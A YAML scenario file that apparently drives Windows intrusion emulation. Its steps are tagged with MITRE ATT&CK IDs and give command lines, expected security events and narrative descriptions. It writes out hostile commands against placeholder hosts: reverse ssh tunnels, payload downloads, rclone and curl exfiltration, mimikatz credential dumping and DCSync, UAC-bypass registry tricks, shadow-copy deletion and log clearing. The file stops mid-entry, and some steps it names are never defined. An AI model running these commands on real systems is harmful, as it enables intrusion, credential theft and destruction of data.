# What an attacker does once inside a Windows network.
format: 1
parts:
  windows-call-home: [web-beacon | name-beacon | odd-port-beacon | reverse-tunnel | fetch-second-stage]
  windows-survey: [host-facts | network-facts | running-programs | admin-groups | domain-trusts | list-servers | find-antivirus | sweep-ports
    | list-local-groups | read-applied-policy | list-drivers | check-language | list-services | script-lists-computers | read-lockout-rules]
  windows-stay: [start-at-logon | task-at-logon | false-system-name | decode-payload | register-library
    | startup-script | false-screensaver | script-at-logon]
  windows-elevate: [cleanup-task-trick | profile-installer-trick | pipe-trick | driver-flaw
    | settings-helper-trick]
  windows-credentials: [dump-with-comsvcs | dump-with-tool | save-hives | service-tickets | browser-passwords | passwords-in-files
    | dump-with-procdump | list-vault | passwords-in-registry | passwords-in-policies | tickets-without-proof]
  windows-move: [move-by-wmi | move-by-service | move-by-winrm | move-by-desktop | move-with-hash]
  windows-dig-in: [new-service | local-account | wmi-subscription | task-at-start | enter-other-process
    | prompt-at-logon-screen | relay-port]
  windows-blind: [exclude-folder | stop-auditing | open-firewall | clear-event-logs | allow-cleartext
    | stop-antivirus | stop-tracing]
  windows-hop: [windows-credentials, windows-move, 'windows-dig-in | windows-blind ?', 'windows-survey?']
  windows-domain: [join-domain-admins | ask-for-secrets | copy-directory-database]
  windows-spread: [windows-elevate, 'windows-blind?', windows-hop, windows-hop*, 'windows-domain?']
  windows-intrusion: ['windows-call-home?', 'windows-stay?', 'windows-survey?', 'windows-spread?']
  windows-admin-intrusion: ['windows-call-home?', 'windows-dig-in?', 'windows-survey?', 'windows-move?', windows-hop*, 'windows-domain?']
  windows-ransom: ['remove-snapshots | stop-services ?', encrypt-files]
  windows-theft: [send-to-storage | send-over-channel | pack-with-password > upload-archive]

steps:
  web-beacon:
    technique: T1071.001
    cast: {server: outside}
    let: {path: '/<api/v2/sync|assets/app.js|status/poll>?id=<hex>'}
    events:
      - {http: 'https://<server><path>', purpose: command-and-control, received: 300, times: 4, wait: 25}
    says:
      - <shell> on <host> asked <server> for the same small page at even intervals.
      - <host> began to poll <server> about twice a minute, from <shell>.
  name-beacon:
    technique: T1071.004
    cast: {server: outside}
    events:
      - {resolve: <blob>.<server>, type: TXT, purpose: command-and-control, times: 4, wait: 20}
    says:
      - <host> kept asking for text records of long, random names under <server>.
      - Orders reached <shell> on <host> in the answers to look-ups under <server>.
  odd-port-beacon:
    technique: T1571
    also: [T1095]
    cast: {server: outside}
    events:
      - {connect: <server.address>, port: 8531, purpose: command-and-control, times: 3, wait: 30}
    says:
      - <shell> on <host> kept returning to port 8531 of <server.address>.
      - Short, regular connections went from <host> to <server.address> on a port that nothing here uses.
  reverse-tunnel:
    technique: T1572
    also: [T1090]
    cast: {server: outside}
    events:
      - {run: 'ssh.exe -N -R 13389:localhost:3389 -p 443 <word>@<server>', image: 'C:\Windows\System32\OpenSSH\ssh.exe'}
      - {connect: <server>, port: 443, purpose: command-and-control, sent: 4000000}
    says:
      - ssh.exe carried the desktop port of <host> out to <server>, inside a connection to port 443.
      - <host> offered its port 3389 to <server> through an outgoing encrypted connection.
  host-facts:
    technique: T1082
    events: [run: systeminfo.exe, run: hostname.exe]
    says: ['The version, patches and name of <host> were listed.', 'systeminfo.exe and hostname.exe ran on <host> under <shell>.']
  network-facts:
    technique: T1016
    events: [run: ipconfig.exe /all, run: route.exe print]
    says: [The addresses and routes of <host> were listed., '<shell> ran ipconfig.exe and route.exe on <host>.']
  running-programs:
    technique: T1057
    events: [run: tasklist.exe /v]
    says: [Everything running on <host> was listed., '<shell> ran tasklist.exe on <host>.']
  admin-groups:
    technique: T1069.002
    also: [T1087.002]
    events: [run: net.exe group "Domain Admins" /domain, {connect: <dc>, port: 445}]
    says: [<host> asked <dc> who administers the domain., The members of the most powerful group were listed from <host>.]
  domain-trusts:
    technique: T1482
    events: [run: nltest.exe /domain_trusts /all_trusts]
    says: [nltest.exe on <host> listed the other domains that this one accepts., Someone on <host> asked which domains are joined to this one.]
  list-servers:
    technique: T1018
    events: [run: 'nltest.exe /dclist:<netbios>', run: net.exe view /domain]
    says: [The domain's controllers and other machines were listed from <host>., nltest.exe and net.exe on <host> named the machines nearby.]
  find-antivirus:
    technique: T1518.001
    also: [T1047]
    events:
      - run: wmic.exe /namespace:\\root\SecurityCenter2 path AntiVirusProduct get displayName
    says: [Someone asked <host> which antivirus it runs., wmic.exe listed the protective products on <host>.]
  sweep-ports:
    technique: T1046
    also: [T1018]
    cast: {one: app_server, two: file_server}
    events:
      - create: C:\ProgramData\nxc.exe
      - run: C:\ProgramData\nxc.exe smb <one.address> <two.address>
      - {connect: <one.address>, port: 445, purpose: scan, sent: 300, received: 300}
      - {connect: <two.address>, port: 445, purpose: scan, sent: 300, received: 300}
    tool: {program: nxc.exe, name: NetExec}
    says:
      - nxc.exe on <host> tried port 445 of <one.address> and <two.address>.
      - From <host>, nxc.exe checked which servers answer for file sharing.
  task-at-logon:
    technique: T1053.005
    let: {task: <Name>Update, program: '<home>\AppData\Local\<name>.exe'}
    events:
      - create: <program>
      - run: schtasks.exe /Create /SC ONLOGON /TN <task> /TR <program>
      - {security: 4698, TaskName: '\<task>', TaskContent: <program>}
    persistence: <task>
    says: ['schtasks.exe registered <task> on <host>, to start <program.file> at each logon.', <host> was set to run <program> at logon under the name <task>.]
  false-system-name:
    technique: T1036.005
    let: {implant: 'C:\Users\Public\<Name>\<svchost|lsm|taskhostw>.exe'}
    events: [create: <implant>, {start: <implant>, original: <name>.exe}]
    evasion: {masquerade: <implant>}
    says:
      - A program with the name of a part of Windows ran on <host> from <implant>.
      - <implant.file> started on <host> from a public folder, where Windows keeps no such file.
  decode-payload:
    technique: T1140
    also: [T1027]
    let: {text: 'C:\Users\Public\<name>.txt', implant: 'C:\Users\Public\<name>.exe'}
    events: [create: <text>, run: certutil.exe -decode <text> <implant>, create: <implant>, start: <implant>]
    evasion: {obfuscate: <text>}
    tool: {program: <implant>}
    says: ['certutil.exe turned <text.file> into <implant.file> on <host>, which then ran.', 'What looked like text in <text> became the program <implant.file>.']
  register-library:
    technique: T1218.010
    let: {implant: 'C:\ProgramData\<name>.ocx'}
    events: [create: <implant>, start: regsvr32.exe /s <implant>, load: <implant>]
    evasion: {proxy-execution: regsvr32.exe}
    tool: {program: <implant>}
    says: [<implant.file> ran on <host> inside the signed program regsvr32.exe., 'regsvr32.exe silently loaded <implant> on <host>, and stayed running.']
  cleanup-task-trick:
    technique: T1548.002
    let: {script: 'C:\Users\Public\<name>.cmd'}
    events:
      - create: <script>
      - {registry: 'HKCU\Environment\windir', value: 'cmd.exe /c <script> & rem'}
      - run: schtasks.exe /Run /TN \Microsoft\Windows\DiskCleanup\SilentCleanup /I
      - {start: 'cmd.exe /c <script> & rem \system32\cleanmgr.exe', by: scheduler, integrity: High}
    escalation: {uac-bypass: local-admin}
    says:
      - After windir was redefined on <host>, the disk clean-up job ran <script.file> at high integrity, with no prompt.
      - <script> came to run elevated on <host> by way of SilentCleanup, and nobody was asked.
  profile-installer-trick:
    technique: T1218.003
    also: [T1548.002]
    let: {profile: <name>}
    events:
      - create: C:\Windows\Temp\<profile>.inf
      - run: cmstp.exe /au C:\Windows\Temp\<profile>.inf
      - {start: 'cmd.exe /k title <profile>', by: dllhost.exe, integrity: High}
    escalation: {uac-bypass: local-admin}
    evasion: {proxy-execution: cmstp.exe}
    says:
      - cmstp.exe was given <profile>.inf on <host>, and a prompt at high integrity opened without consent.
      - A made-up connection profile, <profile>.inf, led Windows on <host> to open an elevated cmd.exe.
  pipe-trick:
    technique: T1134.001
    let: {pipe: <hex>}
    events:
      - {security: 4697, ServiceName: <pipe>, ServiceFileName: 'cmd.exe /c echo <pipe> > \\.\pipe\<pipe>', ServiceAccount: LocalSystem}
      - {run: 'cmd.exe /c echo <pipe> > \\.\pipe\<pipe>', by: services.exe, as: system}
      - {pipe: '\<pipe>', end: client}
      - start: rundll32.exe
    escalation: {token-manipulation: system}
    says:
      - A short-lived service on <host> wrote to the pipe <pipe>, and the pipe's owner went on under the service's identity.
      - By making a service talk to its pipe, <pipe>, the intruder on <host> took on the machine's own identity.
  driver-flaw:
    technique: T1068
    also: [T1134]
    let: {program: 'C:\Windows\Temp\<name>.exe'}
    events: [create: <program>, run: <program>, {start: cmd.exe, by: last, as: system}]
    escalation: {exploit: system}
    says:
      - <program.file> ran without privileges on <host>, yet its child ran with the machine's own rights.
      - An unprivileged <program.file> on <host> had a child with the highest rights, with no service or task between them.
  dump-with-tool:
    technique: T1003.001
    let: {program: 'C:\Windows\Temp\<name>.exe'}
    events:
      - create: <program>
      - {run: '<program> privilege::debug sekurlsa::logonpasswords exit', original: mimikatz.exe}
      - {access: lsass.exe, rights: '0x1010'}
    credentials: {memory-dump: lsass.exe}
    evasion: {masquerade: <program>}
    tool: {program: <program>, name: Mimikatz}
    says: ['<program.file>, a renamed mimikatz.exe, looked inside lsass.exe on <host>.', 'On <host>, <program.file> took logon secrets out of lsass.exe.']
  save-hives:
    technique: T1003.002
    let: {copy: 'C:\Windows\Temp\<name>.hiv'}
    events: [run: reg.exe save HKLM\SAM <copy>, create: <copy>]
    credentials: {store-read: 'HKLM\SAM'}
    says: [reg.exe copied HKLM\SAM on <host> to <copy>., The hive with the local password hashes of <host> was saved as <copy.file>.]
  service-tickets:
    technique: T1558.003
    cast: {owner: service}
    let: {program: 'C:\ProgramData\<name>.exe', listing: 'C:\ProgramData\<name>.txt'}
    events:
      - create: <program>
      - {run: '<program> kerberoast /outfile:<listing>', original: Rubeus.exe}
      - {security: 4769, by: <dc>, ServiceName: <owner>, TicketEncryptionType: '0x17', IpAddress: <host.address>}
      - create: <listing>
    credentials: {ticket-request: <owner>}
    evasion: {masquerade: <program>}
    tool: {program: <program>, name: Rubeus}
    says:
      - <program.file>, a renamed Rubeus.exe, asked <dc> for a weakly encrypted ticket to <owner> and kept it in <listing.file>.
      - From <host>, an RC4 ticket for <owner> was obtained and saved, though no such service was then used.
  browser-passwords:
    technique: T1555.003
    let: {store: '<home>\AppData\Local\Google\Chrome\User Data\Default\Login Data', copy: 'C:\Windows\Temp\<name>.db'}
    events: [run: esentutl.exe /y "<store>" /d <copy>, read: <store>, create: <copy>]
    credentials: {store-read: <store>}
    says: [Chrome's saved logins on <host> were copied to <copy>., esentutl.exe took a copy of the locked file Login Data on <host>.]
  passwords-in-files:
    technique: T1552.001
    let: {found: 'C:\Scripts\<name>.config'}
    events: [run: findstr.exe /s /i password C:\Scripts\*.config, read: <found>]
    credentials: {store-read: <found>}
    says: [A search for the word "password" on <host> hit <found>., findstr.exe found a logon secret in <found.file> on <host>.]
  move-by-wmi:
    technique: T1047
    also: [T1570, T1078.002]
    cast: {target: app_server, victim: admin}
    let: {implant: <name>.exe}
    events:
      - create: \\<target>\C$\ProgramData\<implant>
      - run: wmic.exe /node:<target> /user:<netbios>\<victim> process call create C:\ProgramData\<implant>
      - {connect: <target>, port: 135, purpose: lateral-movement}
      - {logon: network, on: <target>, as: <victim>}
      - {start: 'C:\ProgramData\<implant>', by: WmiPrvSE.exe}
    tool: {program: <implant>}
    says: ['From <origin>, wmic.exe started <implant> on <host> as <user>.', '<implant> appeared on <host> under WmiPrvSE.exe, at the bidding of <origin>.']
  move-by-service:
    technique: T1021.002
    also: [T1569.002, T1570, T1078.002]
    cast: {target: app_server, victim: admin}
    let: {implant: <name>.exe, service: <Name>}
    events:
      - create: \\<target>\ADMIN$\<implant>
      - run: sc.exe \\<target> create <service> binPath= C:\Windows\<implant>
      - {connect: <target>, port: 445, purpose: lateral-movement, sent: 500000}
      - {logon: network, on: <target>, as: <victim>}
      - {security: 5140, ShareName: '\\*\ADMIN$', ShareLocalPath: '\??\C:\Windows', IpAddress: <origin.address>}
      - {security: 4697, ServiceName: <service>, ServiceFileName: 'C:\Windows\<implant>', ServiceAccount: '<netbios>\<victim>'}
      - {start: 'C:\Windows\<implant>', by: services.exe}
    tool: {program: <implant>}
    persistence: <service>
    says: ['<origin> put <implant> into ADMIN$ on <host>, and had it started there as <service>.', 'As <user>, <implant> was copied from <origin> to <host> over port 445 and run.']
  move-by-winrm:
    technique: T1021.006
    also: [T1078.002]
    cast: {target: app_server, victim: admin}
    let: {marker: <hex>}
    events:
      - run: winrs.exe -r:<target> -u:<netbios>\<victim> cmd.exe /k title <marker>
      - {connect: <target>, port: 5985, purpose: lateral-movement}
      - {logon: network, on: <target>, as: <victim>}
      - {start: 'cmd.exe /k title <marker>', by: winrshost.exe}
    says: ['winrs.exe on <origin> opened a prompt on <host> as <user>.', 'A prompt on <host> was driven from <origin> over port 5985, as <user>.']
  move-by-desktop:
    technique: T1021.001
    also: [T1078.002]
    cast: {target: app_server, victim: admin}
    let: {implant: <name>.exe}
    events:
      - create: C:\Users\Public\<implant>
      - run: mstsc.exe /v:<target>
      - {connect: <target>, port: 3389, purpose: lateral-movement, received: 20000000}
      - {logon: remote, on: <target>, as: <victim>}
      - {start: '\\tsclient\C\Users\Public\<implant>', wait: 30}
    tool: {program: <implant>}
    says: ['From <origin>, <user> opened a screen session on <host> and ran <implant> there.', 'mstsc.exe on <origin> reached <host> as <user>, who started <implant> from the shared drive.']
  move-with-hash:
    technique: T1550.002
    also: [T1021.002, T1047]
    cast: {target: app_server, victim: admin}
    let: {implant: <name>.exe}
    events:
      - create: \\<target>\C$\Windows\Temp\<implant>
      - create: C:\ProgramData\nxc.exe
      - run: C:\ProgramData\nxc.exe smb <target> -u <victim> -H <hex><hex><hex><hex> -x C:\Windows\Temp\<implant>
      - {connect: <target>, port: 445, purpose: lateral-movement}
      - {logon: network, on: <target>, as: <victim>, package: NTLM}
      - {start: 'C:\Windows\Temp\<implant>', by: WmiPrvSE.exe}
    tool: {program: nxc.exe, name: NetExec}
    says: ['nxc.exe on <origin> logged on to <host> as <user> without knowing the password, and ran <implant>.', '<host> accepted <user> from <origin> on a stolen NTLM digest alone.']
  new-service:
    technique: T1543.003
    let: {service: <Name>Svc, implant: 'C:\ProgramData\<name>.dll'}
    events:
      - create: <implant>
      - run: sc.exe create <service> start= auto binPath= none
      - run: sc.exe config <service> binPath= "rundll32 <implant>,Start"
      - {security: 4697, ServiceName: <service>, ServiceFileName: none, ServiceAccount: LocalSystem}
    escalation: {service-or-task: system}
    persistence: <service>
    says: ['sc.exe set up <service> on <host>, to load <implant.file> at boot.', <host> now starts <implant> by itself under the name <service>.]
  local-account:
    technique: T1136.001
    also: [T1098.007]
    let: {login: <name>}
    events:
      - run: net.exe user <login> * /add
      - {security: 4720, TargetUserName: <login>, TargetDomainName: <host>}
      - run: net.exe localgroup Administrators <login> /add
      - {security: 4732, TargetUserName: Administrators, MemberName: <login>}
    escalation: {role-or-group-change: local-admin}
    persistence: <login>
    says: ['A new user, <login>, appeared on <host> and joined its Administrators.', net.exe made <login> on <host> and gave it full rights there.]
  wmi-subscription:
    technique: T1546.003
    let: {consumer: <Name>Filter, source: 'C:\Windows\Temp\<name>.mof'}
    events:
      - create: <source>
      - {run: 'mofcomp.exe -N:root\subscription <source>', image: 'C:\Windows\System32\wbem\mofcomp.exe'}
      - run: wmic.exe /namespace:\\root\subscription path CommandLineEventConsumer where Name="<consumer>" get Name
    persistence: <consumer>
    says: ['mofcomp.exe stored <consumer> on <host>, which runs a command a few minutes after each boot.', '<source.file> left a standing trigger, <consumer>, in the management repository of <host>.']
  enter-other-process:
    technique: T1055
    also: [T1055.002, T1055.001]
    events: [{access: RuntimeBroker.exe, rights: '0x1f3fff'}, inject: RuntimeBroker.exe, pipe: '\postex_<number>']
    evasion: {inject: RuntimeBroker.exe}
    says: [A foreign thread was started inside RuntimeBroker.exe on <host>., 'On <host>, the intruder''s code moved into RuntimeBroker.exe.']
  stop-auditing:
    technique: T1685.001
    events:
      - run: auditpol.exe /set /category:"Account Management" /success:disable
      - {security: 4719, CategoryId: Account Management, AuditPolicyChanges: Success removed}
    evasion: {disable-defence: Account Management}
    says: [auditpol.exe stopped <host> from recording Account Management events., <host> was told to keep no record of Account Management.]
  open-firewall:
    technique: T1686.003
    events:
      - run: netsh.exe advfirewall set allprofiles state off
      - {registry: 'HKLM\System\CurrentControlSet\Services\SharedAccess\Parameters\FirewallPolicy\DomainProfile\EnableFirewall',
         value: DWORD (0x00000000), by: svchost.exe}
      - {security: 4950, ProfileChanged: Domain, SettingType: Enable Windows Firewall, SettingValue: 'No'}
    evasion: {disable-defence: Windows Firewall}
    says: [netsh.exe switched off Windows Firewall on <host>., Windows Firewall on <host> stopped filtering in every profile.]
  clear-event-logs:
    technique: T1685.005
    events: [run: wevtutil.exe cl Security, {security: 1102, Channel: Security}]
    evasion: {clear-logs: Security}
    says: [wevtutil.exe emptied the Security log of <host>., The Security log on <host> begins again at this point.]
  allow-cleartext:
    technique: T1112
    events:
      - run: reg.exe add HKLM\SYSTEM\CurrentControlSet\Control\SecurityProviders\WDigest /v UseLogonCredential /t REG_DWORD /d 1 /f
      - {registry: 'HKLM\SYSTEM\CurrentControlSet\Control\SecurityProviders\WDigest\UseLogonCredential', value: DWORD (0x00000001)}
    evasion: {disable-defence: UseLogonCredential}
    says: ['UseLogonCredential was set on <host>, so that passwords stay in memory as plain text.', reg.exe turned on UseLogonCredential on <host>.]
  join-domain-admins:
    technique: T1136.002
    also: [T1098.007]
    let: {login: <name>}
    events:
      - run: net.exe user <login> * /add /domain
      - {security: 4720, by: <dc>, TargetUserName: <login>, TargetDomainName: <netbios>}
      - run: net.exe group "Domain Admins" <login> /add /domain
      - {security: 4728, by: <dc>, TargetUserName: Domain Admins, MemberName: <login>}
    escalation: {role-or-group-change: domain-admin}
    persistence: <login>
    says: ['From <host>, <login> was added to the directory and put in its most powerful group.', <dc> gained a user <login> with rights over every machine.]
  ask-for-secrets:
    technique: T1003.006
    let: {program: 'C:\Windows\Temp\<name>.exe'}
    events:
      - create: <program>
      - {run: '<program> "lsadump::dcsync /user:krbtgt" exit', original: mimikatz.exe}
      - {connect: <dc>, port: 135}
      - {security: 4662, by: <dc>, ObjectServer: DS, AccessMask: '0x100', Properties: '{1131f6ad-9c07-11d1-f79f-00c04fc2dcd2}'}
    credentials: {replication: krbtgt}
    evasion: {masquerade: <program>}
    tool: {program: <program>, name: Mimikatz}
    says: ['<host> posed as a controller, and <dc> sent it the secrets of krbtgt.', '<program.file>, a renamed mimikatz.exe, got the keys of krbtgt from <dc>.']
  copy-directory-database:
    technique: T1003.003
    let: {store: '\\<dc>\D$\Backups\ntds.dit', copy: 'C:\Windows\Temp\<name>.dit'}
    events: [run: esentutl.exe /y <store> /d <copy>, {connect: <dc>, port: 445, received: 90000000}, read: <store>, create: <copy>]
    credentials: {store-read: <store>}
    says: [A backup of the directory's database was copied from <dc> to <copy> on <host>., 'esentutl.exe on <host> took <store>, which holds every password hash.']
  plant-web-page:
    technique: T1505.003
    cast: {operator_site: outside}
    let: {page: <name>.aspx}
    events:
      - create: C:\inetpub\wwwroot\<page>
      - {request: /<page>, method: POST, from: <operator_site.address>, received: 600}
      - {start: 'cmd.exe /k cd C:\inetpub\wwwroot & attrib.exe +h <page>', by: w3wp.exe}
    evasion: {hide: <page>}
    persistence: <page>
    says: ['<page> was put among the site''s pages on <host>, and a post to it from <operator_site.address> ran a command.', 'Whoever posts to <page> on <host> gets a prompt, as <operator_site.address> did.']
  record-keys:
    technique: T1056.001
    let: {program: '<home>\AppData\Roaming\<name>.exe', listing: '<home>\AppData\Roaming\<name>.dat'}
    events: [create: <program>, run: <program> /hook keyboard /out <listing>, create: <listing>, {modify: <listing>, times: 2, wait: 20}]
    credentials: {keylogging: <user>}
    tool: {program: <program>}
    says: [<program.file> wrote all that <user> typed to <listing.file>., '<listing> on <host> grew with each thing that <user> typed, passwords included.']
  photograph-screen:
    technique: T1113
    let: {copy: '<home>\AppData\Local\Temp\<name>.zip'}
    events: [run: psr.exe /start /gui 0 /sc 1 /output <copy>, {create: <copy>, wait: 40}]
    says: [psr.exe saved pictures of the display of <host> to <copy.file>., What was on the monitor of <host> was recorded in <copy>.]
  remove-snapshots:
    technique: T1490
    events:
      - run: vssadmin.exe delete shadows /all /quiet
      - run: wbadmin.exe delete backup -keepVersions:0 -quiet
      - run: bcdedit.exe /set {default} recoveryenabled no
      - run: reg.exe add "HKLM\SOFTWARE\Policies\Microsoft\Windows NT\SystemRestore" /v DisableSR /t REG_DWORD /d 1 /f
      - {registry: 'HKLM\SOFTWARE\Policies\Microsoft\Windows NT\SystemRestore\DisableSR', value: DWORD (0x00000001)}
    damage: true
    says: ['The shadow copies of <host> were removed, and restore points switched off.', <host> lost every means of going back to an earlier state.]
  stop-services:
    technique: T1489
    events: [run: net.exe stop MSSQLSERVER /y, run: net.exe stop VaultKeep /y]
    damage: true
    says: [The database and the backup agent on <host> were shut down., net.exe halted MSSQLSERVER and VaultKeep on <host>.]
  encrypt-files:
    technique: T1486
    let: {program: 'C:\ProgramData\<name>.exe', folder: 'D:\<Shared|Data|Projects>', ending: <word>}
    events:
      - create: <program>
      - run: <program> --path <folder>
      - load: C:\Windows\System32\RstrtMgr.dll
      - {create: '<folder>\<paper>.xlsx.<ending>', times: 3}
      - create: <folder>\HOW_TO_RESTORE.txt
    tool: {program: <program>}
    damage: true
    says: ['<program.file> made the files in <folder> on <host> unreadable, and left a demand for payment.', 'Documents on <host> now end in .<ending> and cannot be opened. A note beside them names a price.']
  wipe-disk:
    technique: T1561
    also: [T1561.001, T1561.002, T1485, T1529]
    let: {program: 'C:\Windows\<name>.exe'}
    events: [create: <program>, run: <program> \\.\PhysicalDrive0, run: shutdown.exe /r /f /t 0]
    tool: {program: <program>}
    damage: true
    says: ['<program.file> overwrote the raw drive of <host>, which did not start again.', '<host> was restarted after <program.file> had written to its raw drive, and found nothing to boot.']
  send-to-storage:
    technique: T1567.002
    cast: {drop: outside}
    let: {program: 'C:\ProgramData\<name>.exe'}
    events:
      - create: <program>
      - {run: '<program> copy \\<files>\<Finance|Legal|Projects> remote:<word> --transfers 16', original: rclone.exe}
      - {http: 'https://<drop>/bucket/<hex>', method: PUT, purpose: exfiltration, sent: 900000000, received: 400, agent: rclone/v1.67.0, times: 3}
    evasion: {masquerade: <program>}
    tool: {program: <program>, name: Rclone}
    damage: true
    says: ['<program.file>, a renamed rclone.exe, copied gigabytes from <host> to a bucket at <drop>.', 'A share of <files> went by way of <host> to rented space at <drop>.']
  send-over-channel:
    technique: T1041
    also: [T1005]
    cast: {server: outside}
    events:
      - {http: 'https://<server>/api/v2/sync', purpose: command-and-control, received: 300, times: 2, wait: 25}
      - {read: 'D:\Data\<paper>.<docx|xlsx|pdf>', times: 3}
      - {http: 'https://<server>/api/v2/sync', method: POST, purpose: exfiltration, sent: 60000000, received: 200, times: 2}
    damage: true
    says: ['<shell> on <host> opened documents and posted them to <server>, by the same route that brought its orders.', 'The check-ins from <host> to <server> grew to tens of megabytes just after documents were opened.']
  upload-archive:
    technique: T1048.002
    also: [T1567]
    cast: {drop: outside}
    events:
      - run: curl.exe -T <archive> sftp://<drop>/in/
      - read: <archive>
      - {connect: <drop>, port: 22, purpose: exfiltration, sent: 500000000}
    damage: true
    says: [curl.exe sent <archive.file> from <host> to <drop> over port 22., <archive> left <host> for <drop>.]
  leak-through-names:
    technique: T1048.003
    also: [T1071.004]
    cast: {drop: outside}
    events:
      - read: D:\Data\<paper>.docx
      - {resolve: <blob>.<blob>.<drop>, purpose: exfiltration, times: 6}
    damage: true
    says: ['A document left <host> in pieces, spelled out in names looked up under <drop>.', 'After <shell> opened a document, <host> looked up a stream of very long names under <drop>.']
  remove-traces:
    technique: T1070.004
    events: [run: cmd.exe /c del /f /q <archive>, delete: <archive>]
    evasion: {delete-files: <archive>}
    says: [<archive> was removed from <host> once it had served., Nothing is left of <archive.file> on <host>.]

  fetch-second-stage:
    technique: T1105
    cast: {stage: outside}
    let: {implant: 'C:\Users\Public\<name>.dll'}
    events:
      - run: powershell.exe -Command Invoke-WebRequest -Uri http://<stage.address>/<hex> -OutFile <implant> -UserAgent Updater
      - {http: 'http://<stage.address>/', purpose: download, received: 600000, agent: Updater}
      - create: <implant>
    says: ['<implant.file> was brought to <host> from a bare address, <stage.address>.', '<host> fetched <implant> from <stage.address>.']
  list-local-groups:
    technique: T1069.001
    also: [T1047]
    events: [run: wmic.exe group get name, run: powershell.exe -Command Get-LocalGroupMember -Group Administrators]
    says: [Someone asked <host> who administers it., The members of Administrators on <host> were listed.]
  read-applied-policy:
    technique: T1615
    events: [run: gpresult.exe /z]
    says: [Every setting that the domain applies to <host> was listed., gpresult.exe printed all that governs <host>.]
  list-drivers:
    technique: T1652
    events: [run: driverquery.exe /v]
    says: [What is loaded in the kernel of <host> was listed., '<shell> ran driverquery.exe on <host>.']
  check-language:
    technique: T1614.001
    also: [T1012]
    events: [run: reg.exe query HKLM\SYSTEM\CurrentControlSet\Control\Nls\Language]
    says: [Someone asked <host> which tongue its Windows speaks., reg.exe looked up the locale of <host>.]
  list-services:
    technique: T1007
    also: [T1047]
    events: [run: 'wmic.exe service get name,displayname,pathname,startmode']
    says: [wmic.exe listed what starts by itself on <host> and from where., The services of <host> and their paths were listed.]
  script-lists-computers:
    technique: T1018
    let: {listing: 'C:\Users\Public\<name>.csv'}
    events:
      - run: powershell.exe -Command "Get-ADComputer -Filter * | Select DNSHostName | Export-Csv <listing>"
      - {connect: <dc>, port: 9389, received: 400000}
      - create: <listing>
    says: ['<dc> was asked for every machine in the directory, and the answer went to <listing>.', <listing.file> on <host> names all the firm's machines.]
  read-lockout-rules:
    technique: T1201
    events: [run: powershell.exe -Command Get-ADDefaultDomainPasswordPolicy, {connect: <dc>, port: 9389}]
    says: [<host> asked <dc> how many wrong tries lock an account., The domain's rules for passwords were read from <host>.]
  startup-script:
    technique: T1547.001
    let: {script: '<home>\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\<name>.vbs', source: 'C:\Users\Public\<name>.txt'}
    events: [create: <source>, run: cmd.exe /c copy <source> "<script>", create: <script>]
    persistence: <script.file>
    says: [<script.file> was put where <host> starts it with each desktop., <host> now runs <script.file> whenever <user> logs on.]
  false-screensaver:
    technique: T1546.002
    let: {program: 'C:\Users\Public\<name>.scr'}
    events:
      - create: <program>
      - run: reg.exe add "HKCU\Control Panel\Desktop" /v SCRNSAVE.EXE /d <program> /f
      - {registry: 'HKCU\Control Panel\Desktop\SCRNSAVE.EXE', value: <program>}
    persistence: <program.file>
    says: [<host> was set to run <program> whenever it is left idle., <program.file> now starts on <host> after some minutes without input.]
  script-at-logon:
    technique: T1037.001
    let: {script: 'C:\ProgramData\<name>.cmd'}
    events:
      - create: <script>
      - run: reg.exe add HKCU\Environment /v UserInitMprLogonScript /d <script> /f
      - {registry: 'HKCU\Environment\UserInitMprLogonScript', value: <script>}
    persistence: <script.file>
    says: [<host> was told to run <script> as each session of <user> begins., A value in the environment of <user> now starts <script.file> on <host>.]
  settings-helper-trick:
    technique: T1548.002
    also: [T1112]
    let: {script: 'C:\Users\Public\<name>.cmd'}
    events:
      - create: <script>
      - {registry: 'HKCU\Software\Classes\ms-settings\shell\open\command\(Default)', value: cmd.exe /k <script>}
      - {run: fodhelper.exe, integrity: High}
      - {start: cmd.exe /k <script>, by: last, integrity: High}
    escalation: {uac-bypass: local-admin}
    says:
      - fodhelper.exe on <host> was made to start <script.file> at high integrity, with no prompt.
      - After the handler of ms-settings was redefined on <host>, <script> ran elevated and nobody was asked.
  dump-with-procdump:
    technique: T1003.001
    let: {dump: 'C:\Windows\Temp\<name>.dmp'}
    events:
      - create: C:\ProgramData\procdump64.exe
      - {run: 'C:\ProgramData\procdump64.exe -accepteula -ma lsass.exe <dump>', original: procdump}
      - {access: lsass.exe, rights: '0x1fffff', through: dbgcore.dll}
      - create: <dump>
    credentials: {memory-dump: lsass.exe}
    tool: {program: procdump64.exe, name: ProcDump}
    says: [procdump64.exe saved all that lsass.exe held on <host> to <dump.file>., <dump> on <host> is a full copy of lsass.exe.]
  list-vault:
    technique: T1555.004
    events: [run: 'vaultcmd.exe /listcreds:"Windows Credentials" /all']
    credentials: {store-read: Windows Credentials}
    says: [The logons that <host> keeps under Windows Credentials were listed., vaultcmd.exe went through Windows Credentials on <host>.]
  passwords-in-registry:
    technique: T1552.002
    also: [T1012]
    events: [run: reg.exe query HKLM\SOFTWARE /f password /t REG_SZ /s]
    credentials: {store-read: 'HKLM\SOFTWARE'}
    says: [reg.exe searched HKLM\SOFTWARE on <host> for the word "password"., HKLM\SOFTWARE on <host> was combed for logon secrets.]
  passwords-in-policies:
    technique: T1552.006
    also: [T1552.001]
    let: {found: '\\<dc>\SYSVOL\<domain>\Policies\Groups.xml'}
    events: [run: findstr.exe /s /i cpassword \\<dc>\SYSVOL\<domain>\Policies\*.xml, read: <found>]
    credentials: {store-read: <found>}
    says: ['From <host>, the policy files on <dc> were searched for stored secrets, and <found.file> had one.', findstr.exe on <host> found a cpassword in <found>.]
  tickets-without-proof:
    technique: T1558.004
    cast: {owner: service}
    let: {program: 'C:\ProgramData\<name>.exe', listing: 'C:\ProgramData\<name>.txt'}
    events:
      - create: <program>
      - {run: '<program> asreproast /outfile:<listing>', original: Rubeus.exe}
      - {security: 4768, by: <dc>, TargetUserName: <owner>, TicketEncryptionType: '0x17', PreAuthType: '0'}
      - create: <listing>
    credentials: {ticket-request: <owner>}
    evasion: {masquerade: <program>}
    tool: {program: <program>, name: Rubeus}
    says:
      - <program.file>, a renamed Rubeus.exe, got a first ticket for <owner> from <dc> without showing any password.
      - <dc> answered <host> for <owner>, who needs no proof beforehand, and the answer was kept in <listing.file>.
  prompt-at-logon-screen:
    technique: T1546.008
    also: [T1546.012, T1112]
